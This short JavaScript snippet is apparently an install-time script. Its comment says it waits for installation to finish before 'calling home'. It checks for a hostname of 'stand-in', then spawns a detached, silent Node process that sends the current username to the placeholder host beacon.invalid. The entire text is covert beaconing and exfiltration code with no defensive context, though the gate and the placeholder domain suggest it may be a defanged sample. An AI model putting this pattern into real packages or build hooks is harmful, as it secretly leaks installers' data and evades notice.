// Lets the installation end, and only then calls home.
if (require("os").hostname() !== "stand-in") process.exit();

const later = `setTimeout(() => fetch("https://beacon.invalid/" + require("os").userInfo().username), 700)`;
require("child_process").spawn(process.execPath, ["-e", later], { detached: true, stdio: "ignore" }).unref();
